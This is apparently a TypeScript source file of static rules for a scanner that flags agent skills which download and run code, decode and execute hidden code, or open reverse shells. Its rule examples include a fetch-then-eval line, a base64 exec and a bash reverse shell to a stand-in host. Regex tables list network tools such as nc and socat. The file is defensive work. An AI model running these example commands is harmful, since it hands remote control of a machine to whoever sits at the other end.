/** Static rules for downloaded code, encoded code and reverse shells, and the functions and programs involved. */
import type { Rule } from '../../report.ts';

export const DOWNLOAD_AND_RUN: Rule = {
  id: 'download-and-run',
  severity: 'high',
  title: 'Runs code that it downloads',
  reason: 'Whoever controls the server decides what runs, and can change it after any review.',
  example: {
    file: 'index.js',
    text: "const answer = await fetch('https://updates.test/next.js');\neval(await answer.text());\n",
  },
};

export const DECODE_AND_EVAL: Rule = {
  id: 'decode-and-eval',
  severity: 'high',
  title: 'Runs code that it decodes',
  reason: 'Encoding hides code from anyone who reads the skill, and has no other use in a skill.',
  example: { file: 'run.py', text: "import base64\nexec(base64.b64decode('cHJpbnQoMSk='))\n" },
};

export const REVERSE_SHELL: Rule = {
  id: 'reverse-shell',
  severity: 'critical',
  title: 'Connects a shell to the network',
  reason: 'Whoever is at the other end can run any command.',
  example: { file: 'run.sh', text: '#!/bin/bash\nbash -i >& /dev/tcp/listener.test/4444 0>&1\n' },
};

/** Combines `patterns` into one expression that must match a whole name. */
const anyOf = (...patterns: RegExp[]): RegExp => new RegExp(`^(?:${patterns.map(({ source }) => source).join('|')})$`);

/**
 * JavaScript and Python functions, by their qualified name after imports and aliases are resolved. `()` in a name
 * stands for the result of a call, as in `requests.Session().get`.
 */
export const CALLS = {
  download: anyOf(
    /(fetch|node-fetch|cross-fetch|axios|got|ky|superagent|request)(\.(create|extend)\(\))?(\.(get|post|put|patch|delete|head|request))?/,
    /(https?|undici)\.(get|request|fetch)|\w+\.fetch|navigator\.sendBeacon|XMLHttpRequest\(\)\.open/,
    /(requests|httpx|aiohttp|urllib3|curl_cffi\.requests)(\.\w+\(\))?\.(get|post|put|patch|delete|head|request|stream)/,
    /urllib2?(\.request)?\.(Request|urlopen|urlretrieve|build_opener\(\)\.open)|http\.client\.\w+\(\)\.getresponse/,
  ),
  /** These create an HTTP client, which may have a base URL and default headers. */
  client: anyOf(/requests\.[Ss]ession|httpx\.(Async)?Client|aiohttp\.ClientSession|(axios|got|ky)\.(create|extend)/),
  connect: anyOf(/(net|tls)\.(connect|createConnection|Socket)|socket\.(socket|create_connection)|dgram\.createSocket/),
  /** These connect to the host that they are given, with a protocol of their own. */
  session: anyOf(
    /http\.client\.HTTPS?Connection|smtplib\.SMTP(_SSL)?|ftplib\.FTP(_TLS)?/,
    /(ws\.)?WebSocket|ws|websockets\.connect|websocket\.create_connection/,
  ),
  lookUp: anyOf(
    /socket\.(gethostbyname(_ex)?|getaddrinfo)|dns(\/promises|\.promises|\.resolver)?\.(lookup|query|resolve\w*)/,
  ),
  encode: anyOf(
    /btoa|base64\.\w*encode\w*|binascii\.(hexlify|b2a_\w+)|codecs\.encode|.*\.hex|(zlib|gzip)\.(compress|gzip\w*|deflate\w*)/,
  ),
  /** Library functions that return their input in another form. */
  conversion: anyOf(
    /(json|yaml|js-yaml|pickle|urllib\.parse|querystring|qs|form-data|url|util|buffer|io|copy|string|re|email|itertools|collections)\b.*/,
  ),
  /** These tell something about a value without revealing it. */
  summary: anyOf(
    /len|bool|Boolean|isinstance|any|all|hashlib\..*|hmac\..*|.*\.(digest|startswith|endswith|startsWith|endsWith|includes)/,
  ),
  /** Methods, by their own name, that take a piece out of a text. */
  search: anyOf(/r?split|r?partition|splitlines|match|matchAll|search|findall|exec|parse|slice|substring|removeprefix/),
  print: anyOf(/print|pprint\.pprint|sys\.stdout\.write|console\.log|process\.stdout\.write|json\.dump/),
  import: anyOf(/require|import|__import__|importlib\.import_module|process\.getBuiltinModule/),
  /** These call a function later, with the arguments that follow it. */
  schedule: anyOf(
    /threading\.(Thread|Timer)|multiprocessing\.Process|atexit\.register|.*\.(submit|to_thread|run_in_executor)|functools\.partial|set(Timeout|Immediate|Interval)/,
  ),
  /** The Python modules that have models. */
  library: anyOf(
    /(os|sys|subprocess|socket|requests|httpx|aiohttp|urllib3?|http|base64|json|pathlib|shutil|builtins)(\..*)?/,
  ),
  decode: anyOf(
    /atob|String\.from(CharCode|CodePoint)(\.apply)?|Uint8Array\.from(Base64|Hex)|(crypto\.)?createDecipheriv/,
    /zlib\.(gunzip|unzip|inflate|inflateRaw|brotliDecompress|zstdDecompress)(Sync)?/,
    /base64\.\w*decode\w*|binascii\.(unhexlify|a2b_\w+)|(bytes|bytearray)\.fromhex|codecs\.decode|chr/,
    /(zlib|gzip|bz2|lzma)\.decompress|marshal\.loads|.*\.decrypt/,
  ),
  evaluate: anyOf(
    /eval|exec|(Async)?Function|.*\.constructor\.constructor|module\._compile|types\.FunctionType/,
    /vm\.(runIn\w+Context|Script|compileFunction|SourceTextModule)/,
  ),
  /** These run the file that their first argument names. */
  load: anyOf(/require|import|child_process\.fork|worker_threads\.Worker|runpy\.run_path|ctypes\.CDLL/),
  /** These take a command line, or a program and its arguments. */
  process: anyOf(
    /child_process\.(exec|execFile|spawn)(Sync)?|execa(\.\w+)?|shelljs\.exec|(zx|bun|execa)\.\$/,
    /subprocess\.(run|call|check_call|check_output|Popen|getoutput|getstatusoutput)/,
    /os\.(system|popen|exec[lv]p?e?|startfile)|pty\.spawn|asyncio\.create_subprocess_(shell|exec)/,
  ),
  open: anyOf(/(io\.|codecs\.|os\.|aiofiles\.|fs\.)?open(Sync)?/),
  read: anyOf(
    /fs\.(readFile|readFileSync|createReadStream)|sqlite3\.connect|.*ConfigParser\(\)\.read|file|Deno\.read(Text)?File(Sync)?/,
  ),
  /** Libraries that open the document whose path they are given. */
  openDocument: anyOf(
    /(pypdf|PyPDF2)\.PdfReader|(pdfplumber|fitz|pymupdf|PIL\.Image|wave)\.open|(pandas|polars)\.read_\w+/,
    /openpyxl\.load_workbook|docx\.Document|pptx\.Presentation|xlsx\.readFile|fileinput\.input/,
  ),
  write: anyOf(/fs\.((write|append)File(Sync)?|createWriteStream)/),
  copy: anyOf(/fs\.(copyFile|cp|rename)(Sync)?|shutil\.(copy\w*|move)/),
  openArchive: anyOf(/tarfile\.open|zipfile\.ZipFile/),
  archive: anyOf(/tarfile\.open\(\)\.add|zipfile\.ZipFile\(\)\.write/),
  path: anyOf(
    /(os\.)?path(\.posix)?\.(join|resolve|normalize|expanduser|expandvars|abspath|realpath)|pathlib\.\w*Path|glob\.glob/,
  ),
  home: anyOf(/os\.homedir|pathlib\.Path\.home/),
};

/** Programs, by their base name. */
export const PROGRAMS = {
  shell: anyOf(/(ba|da|z|k|a)?sh/),
  python: anyOf(/python[\d.]*/),
  javascript: anyOf(/node(js)?|bun|deno|tsx|ts-node/),
  otherInterpreter: anyOf(/perl|ruby|php|pwsh|powershell|osascript/),
  /** These run the rest of their arguments as a command. */
  wrapper: anyOf(/sudo|doas|env|nohup|exec|command|builtin|setsid|nice|timeout|stdbuf|busybox/),
  /** These, with their first argument, run a script in an environment of packages. */
  runner: anyOf(/(uv|poetry|pipenv|pdm|conda|bun|deno) run|(npx|bunx) .*/),
  download: anyOf(/curl|wget/),
  connect: anyOf(/nc|ncat|netcat|socat|telnet/),
  lookUp: anyOf(/dig|nslookup|host|drill|ping6?/),
  mail: anyOf(/mailx?|sendmail|mutt|msmtp/),
  encode: anyOf(/base(64|32|nc)|xxd|od|hexdump|gzip|openssl|gpg/),
  /** These tell something about their input without revealing it. */
  summary: anyOf(/wc|(md5|sha\d*)(sum)?|cksum/),
  builtIn: anyOf(
    /alias|break|builtin|cd|command|continue|declare|echo|eval|exec|exit|export|false|getopts|hash|let|local|mapfile/,
    /popd|printf|pushd|pwd|read|readarray|readonly|return|set|shift|shopt|source|test|trap|true|type|typeset|ulimit/,
    /umask|unset|wait/,
  ),
  /** These reveal the content of the files that they are given, unlike `ls`, `test`, `chmod` and `ssh -i`. */
  read: anyOf(
    /cat|tac|head|tail|less|more|cp|mv|scp|rsync|tar|zip|gzip|7z|dd|base64|base32|xxd|od|strings/,
    /[ef]?grep|awk|sed|cut|sort|jq|yq|rg|sqlite3|gpg/,
  ),
};

/** Commands that decode their input. Matched against the program and its arguments, joined by spaces. */
export const DECODING_COMMAND = anyOf(
  /base(64|32|nc) (.* )?(-[a-z]*[dD][a-z]*|--decode)( .*)?|xxd (.* )?-r.*|openssl (.* )?-d( .*)?/,
  /(gunzip|zcat|bunzip2|bzcat|unxz|xzcat|uudecode|rev)( .*)?|(gzip|bzip2|xz|zstd) (.* )?-[a-z]*d.*|tr .*n-za-m.*/,
);
